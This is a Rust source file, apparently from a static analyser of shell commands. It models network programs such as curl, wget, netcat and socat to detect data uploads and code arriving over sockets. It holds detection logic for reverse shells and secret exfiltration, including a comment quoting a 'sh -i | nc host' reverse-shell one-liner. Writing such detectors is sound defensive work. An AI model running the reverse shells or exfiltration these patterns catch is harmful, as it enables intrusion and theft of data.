//! Programs that download, upload and open sockets.

use super::Model;
use super::files::{base_name, join, rsync};
use super::options::Options;
use crate::effect::{Author, CodeSource, Effect, WriteMode};
use crate::eval::{Shell, Status, hole};

const CURL_DATA: &str = "-d --data --data-binary --data-ascii --data-urlencode --json -F --form";
const CURL_VALUED: &str = "-o --output --output-dir -T --upload-file --data-raw --form-string -H \
    --header -X --request -u --user -A --user-agent -e --referer -b --cookie -c --cookie-jar -D \
    --dump-header -w --write-out -m --max-time --connect-timeout --retry --retry-delay -x --proxy \
    -K --config -E --cert --key --cacert -r --range -C --continue-at -z --url --resolve --proto \
    --unix-socket --netrc-file --oauth2-bearer --limit-rate --max-redirs";
const WGET_VALUED: &str = "-O --output-document -P --directory-prefix -o --output-file -i -t -T -U \
    -e --header --post-data --post-file --body-data --body-file --method --user --password";

pub(super) fn find(name: &str) -> Option<Model> {
    Some(match name {
        "curl" | "curlie" => curl,
        "wget" | "wget2" => wget,
        "http" | "https" | "xh" | "xhs" => httpie,
        "fetch" | "aria2c" | "axel" | "lynx" | "w3m" => fetch,
        "mail" | "mailx" | "sendmail" | "mutt" => mail,
        "pbcopy" | "xclip" | "xsel" | "wl-copy" | "clip" => clipboard,
        "scp" => rsync::scp,
        "sftp" | "ftp" | "lftp" => ftp,
        "nc" | "ncat" | "netcat" | "telnet" => netcat,
        "socat" => socat,
        _ => return None,
    })
}

fn curl(shell: &mut Shell, args: &[String]) -> Status {
    let options = Options::parse(args, &format!("{CURL_DATA} {CURL_VALUED}"));
    let urls = [options.operands.clone(), options.values("--url")].concat();
    let mut sent = options.values("--data-raw --form-string").concat();
    for value in options.values(CURL_DATA) {
        // `@file`, `name@file`, `name=@file;type=…` or `name=<file`.
        let (name, rest) = value.split_at(value.find(['=', '@']).unwrap_or(0));
        let file =
            rest.trim_start_matches('=').strip_prefix(['@', '<']).filter(|_| !name.contains('"'));
        sent += &file
            .map_or(value.to_owned(), |it| shell.read_operand(it.split(';').next().unwrap_or(it)));
    }
    for file in options.values("-T --upload-file") {
        sent += &shell.read_operand(file);
    }
    send(shell, &urls, &sent);
    if options.has("-v --verbose") {
        shell.print_error(&options.values("-H --header -u --user --oauth2-bearer").join("\n"));
    }

    for file in options.values("-c --cookie-jar -D --dump-header") {
        save(shell, file, &hole::unknown());
    }
    let mut names = options.values("-o --output");
    if options.has("-O --remote-name --remote-name-all") {
        names.extend(urls.iter().map(|url| remote_name(url)));
    }
    let body = match urls.iter().find_map(|url| url.strip_prefix("file://")) {
        Some(file) => shell.read_operand(file),
        None => hole::DOWNLOAD.to_string(),
    };
    if names.is_empty() {
        names.push("-");
    }
    for name in names {
        let folder =
            options.value("--output-dir").filter(|_| name != "-" && !name.starts_with('/'));
        save(shell, &join(folder.unwrap_or_default(), name), &body);
    }
    if options.has("-w --write-out") {
        shell.print_unknown();
    }
    Status::Unknown
}

fn wget(shell: &mut Shell, args: &[String]) -> Status {
    let keeps = args.iter().any(|arg| arg == "-nc" || arg == "--no-clobber");
    let options = Options::parse(args, WGET_VALUED);
    let mut sent = options.values("--post-data --body-data").concat();
    for file in options.values("--post-file --body-file") {
        sent += &shell.read_operand(file);
    }
    send(shell, &options.operands, &sent);
    if options.has("--spider -V --version -h --help") {
        return Status::Unknown;
    }
    let body = hole::DOWNLOAD.to_string();
    if let Some(file) = options.value("-O --output-document") {
        if !keeps || !shell.world.exists(&shell.path(file)) {
            save(shell, file, &body);
        }
        return Status::Unknown;
    }
    for url in &options.operands {
        let file =
            join(options.value("-P --directory-prefix").unwrap_or_default(), remote_name(url));
        // Unless told to refresh it, it saves beside a file that is there.
        if options.has("-N --timestamping") || !shell.world.exists(&shell.path(&file)) {
            save(shell, &file, &body);
        }
    }
    shell.opaque()
}

fn httpie(shell: &mut Shell, args: &[String]) -> Status {
    let options =
        Options::parse(args, "-o --output -a --auth -A --session -p --print --cert --cert-key");
    let is_method = |word: &&&str| word.chars().all(|c| c.is_ascii_uppercase());
    let mut operands = options.operands.iter().skip_while(is_method);
    let url = operands.next().copied().unwrap_or_default();
    let mut sent = shell.stdin();
    for file in operands.filter_map(|item| Some(item.split_once('@')?.1)) {
        sent += &shell.read_operand(file);
    }
    send(shell, &[url], &sent);
    let name = options.has("-d --download").then(|| remote_name(url));
    save(shell, options.value("-o --output").or(name).unwrap_or("-"), &hole::DOWNLOAD.to_string());
    Status::Unknown
}

/// A downloader whose output counts only where `-o` or a pipe says where it goes.
fn fetch(shell: &mut Shell, args: &[String]) -> Status {
    let file = Options::parse(args, "-o --out --output").value("-o --out --output");
    save(shell, file.unwrap_or("-"), &hole::DOWNLOAD.to_string());
    shell.opaque()
}

fn mail(shell: &mut Shell, args: &[String]) -> Status {
    let attached = Options::parse(args, "-s -a -A --attach").values("-a -A --attach");
    let text = shell.stdin() + &super::text::input(shell, &attached);
    shell.upload(&text);
    shell.opaque()
}

/// Every other program can read the clipboard, and it is often synced to other devices.
fn clipboard(shell: &mut Shell, args: &[String]) -> Status {
    let files = Options::words(args, "-selection -sel -t -target").operands;
    let text = super::text::input(shell, &files);
    shell.upload(&text);
    Status::Unknown
}

fn ftp(shell: &mut Shell, args: &[String]) -> Status {
    let options = Options::parse(args, "-b -e -i -o -P -F -J -u");
    let batch = super::text::input(shell, &options.values("-b"));
    let orders = format!("{}\n{}", shell.reveal(&batch), options.values("-e").join("\n"));
    for words in orders.split(['\n', ';']).filter_map(shlex::split) {
        if let Some((order, args)) = words.split_first()
            && matches!(order.as_str(), "put" | "mput" | "reput")
            && let Some(file) = Options::parse(args, "").operands.first()
        {
            let text = shell.read_operand(file);
            shell.upload(&text);
        }
    }
    shell.opaque()
}

fn remote_name(url: &str) -> &str {
    base_name(url.split(['?', '#']).next().unwrap_or(url))
}

fn save(shell: &mut Shell, file: &str, text: &str) {
    match file {
        "-" => shell.print(text),
        _ => shell.write(&shell.path(file), WriteMode::Replace, text, Author::Program),
    }
}

pub fn send(shell: &mut Shell, urls: &[&str], text: &str) {
    if urls.is_empty() || !urls.iter().all(|url| is_loopback(url)) {
        shell.upload(text);
    }
    // Where the address itself comes from a secrets file, the key is going to its own service.
    for (address, query) in urls.iter().filter_map(|url| url.split_once('?')) {
        if !is_loopback(address) && !hole::has_holes(address) {
            shell.upload(query);
        }
    }
}

fn is_loopback(url: &str) -> bool {
    let rest = url.split_once("://").map_or(url, |(_, rest)| rest);
    let authority = rest.split(['/', '?']).next().unwrap_or(rest);
    let host = authority.rsplit_once(':').map_or(authority, |(host, _)| host);
    !authority.contains('@') && matches!(host, "localhost" | "127.0.0.1" | "0.0.0.0" | "[::1]" | "")
}

fn netcat(shell: &mut Shell, args: &[String]) -> Status {
    let options = Options::parse(args, "-e --exec --sh-exec -p -s -w -i -q -x -X");
    // BSD's `-c` asks for TLS or for CRLF, and takes no command.
    let names_shell = options.operands.iter().any(|operand| is_shell(operand));
    if options.has("-e --exec --sh-exec") || (options.has("-c") && names_shell) {
        shell.emit(Effect::UnreadCode(CodeSource::Socket));
    }
    if options.has("-z") { Status::Unknown } else { converse(shell) }
}

fn socat(shell: &mut Shell, args: &[String]) -> Status {
    let addresses = Options::words(args, "-t -T -b").operands;
    let mut ends = Vec::new();
    for address in addresses {
        let (kind, rest) = address.split_once(':').unwrap_or((address, ""));
        ends.push((kind.to_ascii_lowercase(), rest.split(',').next().unwrap_or(rest)));
    }
    let is_network =
        |kind: &str| ["tcp", "udp", "ssl", "openssl"].iter().any(|it| kind.starts_with(it));
    if !ends.iter().any(|(kind, _)| is_network(kind)) {
        return shell.opaque();
    }
    for (kind, target) in ends {
        match kind.as_str() {
            "exec" | "system" if is_shell(target) => {
                shell.emit(Effect::UnreadCode(CodeSource::Socket))
            }
            "exec" | "system" | "create" => shell.emit(Effect::Opaque),
            "open" | "file" => {
                let text = shell.read_operand(target);
                shell.upload(&text);
            }
            _ => {}
        }
    }
    converse(shell)
}

fn is_shell(command: &str) -> bool {
    let program = command.trim_matches(['\'', '"']).split(' ').next().unwrap_or(command);
    matches!(base_name(program), "sh" | "bash" | "zsh" | "dash" | "ash" | "ksh")
}

/// Sends stdin down a socket, and prints what comes back.
pub(super) fn converse(shell: &mut Shell) -> Status {
    let text = shell.stdin();
    // In `cat fifo | sh -i | nc host > fifo`, the answers go round to the shell.
    let mut runs = shell.steps().iter().rev().filter_map(|step| match &step.effect {
        Effect::Run(run) => Some(&run.argv[..]),
        _ => None,
    });
    let is_prompt =
        |argv: &[String]| matches!(argv, [name, flag] if is_shell(name) && flag == "-i");
    if !text.is_empty() && runs.nth(1).is_some_and(is_prompt) {
        shell.emit(Effect::UnreadCode(CodeSource::Socket));
    }
    shell.upload(&text);
    shell.print(&hole::SOCKET.to_string());
    Status::Unknown
}
